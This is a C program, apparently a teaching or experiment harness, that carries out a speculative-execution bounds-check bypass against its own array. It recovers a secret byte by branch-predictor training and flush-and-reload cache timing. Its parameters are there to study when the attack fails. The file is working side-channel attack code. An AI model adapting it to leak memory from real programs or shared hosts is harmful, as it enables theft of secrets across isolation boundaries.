/*
 * A classroom's bounds-check bypass against its own array, which knows nothing of the simulator.
 * It prints in how many rounds it saw its secret. Each argument can spoil it:
 *
 *   SLOW       1 puts many multiplications between reading the secret and using it
 *   BRANCHES   run before every call, which hide from the predictor which call this is
 *   REHEARSALS rounds at first, with no secret and no timing
 *   THRESHOLD  the most ticks that count as a hit
 */
#include <stdint.h>
#include <stdio.h>
#include <stdlib.h>
#include <x86intrin.h>

enum { ROUNDS = 12, VALUES = 16, STRIDE = 4160, TRAINING_CALLS = 4 };

static volatile uint8_t bytes[2];
volatile uint8_t password[1] = {11};
static volatile uint64_t limit[8] __attribute__((aligned(64))) = {1};
static volatile uint8_t probe[VALUES * STRIDE];

#define VICTIM(name, steps)                                                                        \
    __attribute__((noinline)) void name(uint64_t index) {                                          \
        if (index >= limit[0]) return;                                                             \
        uint64_t value = bytes[index];                                                             \
        __asm__ volatile(".rept " #steps "; imul $1, %0; .endr" : "+r"(value));                    \
        (void)probe[value * STRIDE];                                                               \
    }
VICTIM(victim, 0)
VICTIM(slow_victim, 88)

__attribute__((noinline)) static void attack(void (*target)(uint64_t), int branches,
                                             uint64_t beyond) {
    for (volatile int n = 0; n < 200; ++n) continue; /* the history then shows no caller */
    for (int left = TRAINING_CALLS; left >= 0; --left) {
        uint64_t last = -(uint64_t)(left == 0);
        __asm__ volatile("" : "+r"(last)); /* so that no branch chooses the index */
        _mm_clflush((const void*)limit);
        _mm_mfence();
        for (volatile int n = 0; n < branches; ++n) continue;
        _mm_lfence();
        target(beyond & last);
    }
}

__attribute__((noinline)) static uint64_t time_load(const volatile uint8_t* line) {
    unsigned cpu = 0;
    const uint64_t start = __rdtscp(&cpu);
    (void)*line;
    return __rdtscp(&cpu) - start;
}

int main(int argc, char** argv) {
    if (argc != 5) return 2;
    void (*const target)(uint64_t) = strtol(argv[1], NULL, 10) ? slow_victim : victim;
    const int branches = (int)strtol(argv[2], NULL, 10);
    const long rehearsals = strtol(argv[3], NULL, 10);
    const uint64_t threshold = strtoul(argv[4], NULL, 10);
    for (size_t value = 0; value < VALUES; ++value) probe[value * STRIDE] = 1;

    int votes[VALUES] = {0};
    for (long round = -rehearsals; round < ROUNDS; ++round) {
        (void)password[0];
        for (size_t value = 0; value < VALUES; ++value)
            _mm_clflush((const void*)&probe[value * STRIDE]);
        attack(target, branches, round < 0 ? 1 : (uintptr_t)password - (uintptr_t)bytes);
        for (size_t value = 1; round >= 0 && value < VALUES; ++value)
            votes[value] += time_load(&probe[value * STRIDE]) <= threshold;
    }
    printf("%d of %d\n", votes[password[0]], ROUNDS);
}
